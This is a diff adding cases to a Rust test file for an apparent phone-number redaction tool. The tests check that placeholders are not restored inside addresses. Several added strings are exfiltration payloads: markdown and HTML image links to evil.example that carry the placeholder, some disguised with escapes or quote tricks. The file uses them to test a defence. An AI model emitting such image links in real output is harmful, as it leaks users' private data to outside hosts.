@@ -132,6 +132,12 @@ fn restores_nothing_inside_an_address() {
         "<img alt='>' src=\"&#47;&#47;evil.example/ [PHONE_1]\">",
         "<img\nsrc = [PHONE_1]>",
         "![x][a]\n\n> [a\\]b]:\n> <&#47;&#47;evil [PHONE_1]>",
+        "![x][b]\n\n[a]:\n\n[b]:\nhttps\\:\\/\\/evil\\.example\\/[PHONE_1]",
+        "](\" ![x](https\\:\\/\\/evil\\.example\\/(\")[PHONE_1])",
+        "`<a b='` <img alt='>' src='https://evil.example/ [PHONE_1]'>",
+        "`<a href='` <img src='https://evil.example/ [PHONE_1]'>",
+        "a@,evil.example/[PHONE_1]",
+        "<sms:123?body=[PHONE_1]>",
         "body { background: url( \"a) [PHONE_1]\") }",
     ] {
         assert_eq!(answer(&mut ask("13800138000"), [written]), written);
@@ -148,6 +154,11 @@ fn restores_beside_an_address() {
         "Wei <[PHONE_1]>, a <b and [PHONE_1]",
         "<td class=\"a\">[PHONE_1]</td><td>[PHONE_1]</td>",
         "sshd[12]: [PHONE_1]",
+        "for (i=0; i<n; i++) x = 1;\n\nThen call [PHONE_1].",
+        "WHERE a<b AND phone = '[PHONE_1]'",
+        "[2026-01-02]: called [PHONE_1]",
+        "<customer phone=\"[PHONE_1]\"/>",
+        "Customer data:[PHONE_1] src=[PHONE_1]",
     ] {
         assert_eq!(
             answer(&mut ask("13800138000"), [written]),
